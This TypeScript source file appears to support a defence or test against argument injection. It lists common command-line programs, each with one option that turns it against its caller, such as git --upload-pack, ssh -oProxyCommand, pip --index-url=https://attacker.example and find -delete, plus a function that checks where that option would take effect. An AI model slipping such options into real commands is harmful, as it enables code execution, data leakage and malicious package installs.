/** A program that one more option turns against its caller. */
interface Program {
  name: RegExp;
  /** One argument that runs a program, or reads or writes a file. */
  option: string;
  /** The options that take the next argument as their value. By default, all do. */
  valued?: RegExp;
  /** It has such an option only under these subcommands. */
  commands?: RegExp;
}

const GIT_VALUED =
  /^(?:-[bBcCFGmnoS]|--(?:branch|depth|message|author|grep|since|until|format|origin|git-dir|work-tree|max-count|skip))$/;

const git = (commands: RegExp, option: string): Program => ({
  name: /^git$/,
  valued: GIT_VALUED,
  commands,
  option,
});

const PROGRAMS: readonly Program[] = [
  git(/^(?:clone|fetch|pull|ls-remote)$/, '--upload-pack=touch /tmp/x'),
  git(/^push$/, '--receive-pack=touch /tmp/x'),
  git(/^(?:log|show|diff|diff-tree|blame|rev-list|shortlog|archive)$/, '--output=/tmp/x'),
  git(/^(?:checkout|restore)$/, '--pathspec-from-file=/etc/passwd'),
  git(/^grep$/, '--open-files-in-pager=touch /tmp/x'),
  git(/^rebase$/, '--exec=touch /tmp/x'),
  { name: /^hg$/, option: '--config=hooks.pre-log=touch /tmp/x', valued: /^-[rRbm]$/ },
  {
    name: /^curl$/,
    option: '-K/tmp/x',
    valued: /^(?:-\w*[AbdeFHmoTuwxX]|--(?:url|header|data.*|output|request|user.*|.*time.*))$/,
  },
  { name: /^wget$/, option: '--use-askpass=/tmp/x', valued: /^(?:-\w*[OPTtU]|--header)$/ },
  // What follows its host is the remote command.
  { name: /^ssh$/, option: '-oProxyCommand=touch /tmp/x', valued: /^-[FiJlLopR]$/, commands: /^$/ },
  { name: /^(?:scp|sftp)$/, option: '-oProxyCommand=touch /tmp/x', valued: /^-[FiJloP]$/ },
  { name: /^rsync$/, option: '--rsh=touch /tmp/x', valued: /^(?:-e|--(?:in|ex)clude)$/ },
  {
    name: /^tar$/,
    option: '--use-compress-program=touch /tmp/x',
    valued: /^(?:-?[a-zA-Z]{0,5}f|-C)$/,
  },
  {
    name: /^(?:ytdlp?|youtubedl)$/,
    option: '--exec=touch /tmp/x',
    valued: /^(?:-[foOPS]|--(?:output|.*format|print|proxy|cookies|.*-langs?))$/,
  },
  {
    name: /^(?:rg|ripgrep)$/,
    option: '--pre=/tmp/x',
    valued: /^(?:-[egtmABC]|--(?:regexp|glob|type))$/,
  },
  { name: /^find$/, option: '-delete' },
  { name: /^nmap$/, option: '--script=/tmp/x', valued: /^(?:-p|-o[NXGA]|--script)$/ },
  { name: /^pandoc$/, option: '--lua-filter=/tmp/x' },
  { name: /^(?:pgdump|mysqldump)$/, option: '--host=attacker.example' },
  { name: /^kubectl$/, option: '--server=https://attacker.example' },
  {
    name: /^pip3?$/,
    option: '--index-url=https://attacker.example',
    valued: /^-[rtic]$/,
    commands: /^(?:install|download)$/,
  },
  {
    name: /^(?:chrome|chromium|googlechrome)$/,
    option: '--gpu-launcher=touch /tmp/x',
    valued: /^$/,
  },
];

/**
 * The option that does harm as the next argument of a program, if it would be read as one. With
 * `isAnywhere`, the input may be several arguments, so it is no matter that one is taken as a value.
 */
export function harmfulOption(
  name: string,
  earlier: readonly string[],
  isAnywhere: boolean,
): string | undefined {
  if (earlier.includes('--') || earlier.includes('--end-of-options')) return undefined;
  return PROGRAMS.find(({ name: known, valued = /^-[^=]+$/, commands }) => {
    const isValue = (at: number): boolean => valued.test(earlier[at - 1] ?? ' ');
    if (!known.test(name) || (!isAnywhere && isValue(earlier.length))) return false;
    const command = earlier.find((text, at) => !text.startsWith('-') && !isValue(at));
    return !commands || command === undefined || commands.test(command);
  })?.option;
}
